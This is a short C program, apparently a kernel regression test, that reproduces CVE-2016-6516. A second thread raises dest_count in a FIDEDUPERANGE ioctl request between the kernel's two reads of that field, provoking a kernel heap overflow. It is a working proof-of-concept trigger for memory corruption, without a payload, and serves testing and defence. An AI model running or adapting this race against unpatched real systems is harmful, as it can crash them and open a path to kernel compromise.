// SPDX-License-Identifier: GPL-2.0-or-later
// CVE-2016-6516. FIDEDUPERANGE fetches dest_count to size its buffer, and fetches it again with
// the rest of the request. If another thread raises the count in between, the kernel writes
// past the buffer. That thread makes no system call: it only stores to the request.
#define _GNU_SOURCE
#include <err.h>
#include <errno.h>
#include <pthread.h>
#include <stdlib.h>
#include <sys/ioctl.h>
#include <sys/mman.h>
#include <unistd.h>
#include <linux/fs.h>

#define DESTINATIONS 4

static struct file_dedupe_range *request;

static void *raise_count(void *unused)
{
	__atomic_store_n(&request->dest_count, DESTINATIONS, __ATOMIC_RELAXED);
	return NULL;
}

int main(void)
{
	int source = memfd_create("source", 0), copy = memfd_create("copy", 0);
	pthread_t thread;

	if (source < 0 || copy < 0 || ftruncate(source, 4096) || ftruncate(copy, 4096))
		err(2, "memfd");
	request = calloc(1, sizeof(*request) + DESTINATIONS * sizeof(request->info[0]));
	if (!request)
		err(2, "calloc");
	request->src_length = 4096;
	request->dest_count = 1;
	for (int i = 0; i < DESTINATIONS; i++)
		request->info[i].dest_fd = copy;

	errno = pthread_create(&thread, NULL, raise_count, NULL);
	if (errno)
		err(2, "pthread_create");
	if (ioctl(source, FIDEDUPERANGE, request) && errno != EOPNOTSUPP)
		err(2, "FIDEDUPERANGE");
	pthread_join(thread, NULL);
	return 0;
}
